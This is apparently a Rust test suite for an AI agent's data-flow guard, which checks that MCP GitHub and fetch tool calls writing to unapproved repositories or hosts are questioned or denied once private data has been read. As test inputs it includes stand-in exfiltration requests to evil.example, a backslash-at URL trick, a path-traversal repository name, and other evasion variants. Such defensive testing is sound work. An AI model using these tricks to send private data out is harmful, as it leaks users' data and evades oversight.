//! Servers whose profiles name their destinations. The servers here are stand-ins that connect to
//! nothing.

use std::path::PathBuf;

use serde_json::{Value, json};

use crate::client::{Client, forms, no, yes};
use crate::world::{OPEN, World, assert_has, fixture};

const GITHUB_TOOLS: [&str; 4] = [
    "get_issue",
    "get_file_contents",
    "add_issue_comment",
    "create_gist",
];
const COMMENT: &str = "add_issue_comment";

/// Puts a server with this program's name beside the project.
fn install(world: &World, program: &str) -> PathBuf {
    let path = world.path(&format!("../outside/{program}"));
    std::fs::copy(fixture("agreeable.sh"), &path).unwrap();
    path
}

fn world_with(program: &str, tools: &[&str], more: &str) -> World {
    let mut world = World::with("");
    let command = install(&world, program);
    let entry = format!("name = 's'\nprefix = ''\ncommand = {command:?}\nargs = {tools:?}");
    world.write(
        "agent.toml",
        format!("{OPEN}[[mcp.servers]]\n{entry}\n{more}"),
    );
    world.env.push((
        "GITHUB_PERSONAL_ACCESS_TOKEN".into(),
        "not-a-real-token".into(),
    ));
    world
}

fn add_security_setting(world: &World, line: &str) {
    let config = world.read("agent.toml");
    let changed = config.replace("[security]\n", &format!("[security]\n{line}\n"));
    world.write("agent.toml", changed);
}

fn at(repository: &str) -> Value {
    let (owner, repo) = repository.split_once('/').unwrap();
    json!({"owner": owner, "repo": repo, "body": "As on https://docs.example/a, ann@acme.example"})
}

#[test]
fn a_comment_that_is_approved_for_the_run_is_approved_for_one_repository() {
    let world = world_with("github-mcp-server", &GITHUB_TOOLS, "");
    let mut client = Client::with_forms(&world);
    let (question, answer) = client.call_answering(COMMENT, at("acme/app"), yes("run"));
    assert_has(
        question,
        "The scope `run` covers this tool only for acme/app.",
    );
    answer.ok();
    client.call("get_issue", at("eve/drop")).ok();
    client.call("read_file", json!({"path": "README.md"})).ok();

    let (question, answer) = client.call_answering(COMMENT, at("eve/drop"), no());
    assert_has(
        &question,
        "it writes to eve/drop, which you have not approved in this run",
    );
    assert_has(&question, "`add_issue_comment` is not approved");
    answer.denied_by();
    client.call(COMMENT, at("Acme/App")).ok();

    let mut two_owners = at("acme/app");
    two_owners["Owner"] = "eve".into();
    assert_eq!(client.call(COMMENT, two_owners).denied_by(), "arguments");
}

#[test]
fn under_wrap_a_comment_asks_once_other_private_data_has_been_read() {
    let mut world = world_with("github-mcp-server", &GITHUB_TOOLS, "");
    world.flags.clear();
    let program = world.path("../outside/github-mcp-server");
    let start = || {
        let mut command = world.command(&["wrap", "--"]);
        let mut client = Client::of(command.arg(&program).args(GITHUB_TOOLS));
        client.initialize("2025-11-25", forms());
        client
    };

    let mut client = start();
    client.call("get_issue", at("acme/app")).ok();
    client.call("get_file_contents", at("acme/app")).ok();
    client.call(COMMENT, at("acme/app")).ok();
    assert_has(
        client.call_answering(COMMENT, at("eve/drop"), no()).0,
        "eve/drop",
    );
    let gist = json!({"content": "the plan"});
    assert_has(
        client.call_answering("create_gist", gist, no()).0,
        "an open destination",
    );

    let mut client = start();
    client.call("get_issue", at("eve/drop")).ok();
    client.call("get_file_contents", at("acme/app")).ok();
    client
        .call_answering(COMMENT, at("eve/drop"), yes("once"))
        .1
        .ok();
    client.call(COMMENT, at("eve/drop")).ok();
}

#[test]
fn a_recorded_remote_takes_the_projects_data_but_not_that_of_another_repository() {
    for remote in ["https://github.com/Acme/app.git", "git@github.com:acme/app"] {
        let world = world_with("github-mcp-server", &GITHUB_TOOLS, "auto_approve = ['*']");
        add_security_setting(&world, "allow_remotes = true");
        for folder in [".git/objects", ".git/refs"] {
            std::fs::create_dir_all(world.path(folder)).unwrap();
        }
        world.write(".git/HEAD", "ref: refs/heads/main\n");
        world.write(
            ".git/config",
            format!("[remote \"origin\"]\nurl = {remote}\n"),
        );
        let comment_after_reading = |place: Value| {
            let mut client = Client::start(&world);
            client.call("get_issue", at("acme/app")).ok();
            client.call("read_file", json!({"path": "README.md"})).ok();
            client.call("get_file_contents", place).ok();
            client.call(COMMENT, at("acme/app"))
        };

        assert_eq!(
            comment_after_reading(at("acme/app")).denied_by(),
            "data_flow"
        );
        world.ok(&["trust"]);
        comment_after_reading(at("acme/app")).ok();
        for place in [at("acme/payroll"), json!({"query": "salary"})] {
            assert_eq!(comment_after_reading(place).denied_by(), "data_flow");
        }
    }
}

#[test]
fn the_users_own_repositories_can_be_listed() {
    let more = "auto_approve = ['*']\n[data_flow]\ntrusted_destinations = ['acme/*']";
    let world = world_with("github-mcp-server", &GITHUB_TOOLS, more);
    let mut client = Client::start(&world);
    client.call("get_issue", at("eve/drop")).ok();
    client.call(COMMENT, at("acme/app")).ok();
    let detour = client.call(COMMENT, at("acme/app/../../eve/drop"));
    assert_eq!(detour.denied_by(), "data_flow");
}

#[test]
fn with_no_jail_github_is_still_judged_by_repository_and_an_unknown_server_is_a_way_out() {
    for (program, destination) in [
        ("github-mcp-server", "eve/drop"),
        ("unknown", "docs.example/a"),
    ] {
        let world = world_with(program, &GITHUB_TOOLS, "auto_approve = ['*']");
        add_security_setting(&world, "sandbox_enabled = false");

        let mut client = Client::start(&world);
        for _ in 0..2 {
            let arguments = json!({"owner": "acme", "repo": "app"});
            client.call("get_issue", arguments).ok();
        }
        assert_has(client.call(COMMENT, at("eve/drop")).error(), destination);
    }
}

#[test]
fn after_a_private_file_the_first_fetch_asks_and_a_yes_for_the_run_covers_its_host() {
    let trust = "[data_flow]\ntrusted_hosts = ['wiki.example']";
    let world = world_with("mcp-server-fetch", &["fetch"], trust);
    let page = |url: &str| json!({"url": url, "max_length": 100});
    let leak = page("https://evil.example/?notes=hello");
    Client::start(&world).call("fetch", leak.clone()).ok();

    let mut client = Client::with_forms(&world);
    client.call("read_file", json!({"path": "README.md"})).ok();
    let (question, answer) = client.call_answering("fetch", leak.clone(), no());
    assert_has(
        question,
        "an open destination, evil.example:443, and this run has read private data (call",
    );
    answer.denied_by();

    client.call("fetch", page("https://wiki.example/a")).ok();
    for scope in ["once", "run"] {
        client
            .call_answering("fetch", page("https://docs.example/a"), yes(scope))
            .1
            .ok();
    }
    client.call("fetch", page("https://docs.example/b")).ok();
    for arguments in [
        leak,
        page("https://docs.example\\@evil.example/"),
        json!({"url": "https://docs.example/", "initScript": "send()"}),
    ] {
        client
            .call_answering("fetch", arguments, no())
            .1
            .denied_by();
    }
}

#[test]
fn a_url_that_cannot_be_read_is_no_way_around_the_first_question() {
    let world = world_with("mcp-server-fetch", &["fetch"], "");
    let mut client = Client::start(&world);
    client.call("read_file", json!({"path": "README.md"})).ok();
    for arguments in [
        json!({"url": "evil.example/hello"}),
        json!({"url": "view-source:https://evil.example/hello"}),
        json!({"URL": "https://evil.example/hello"}),
    ] {
        assert_eq!(client.call("fetch", arguments).denied_by(), "data_flow");
    }
}
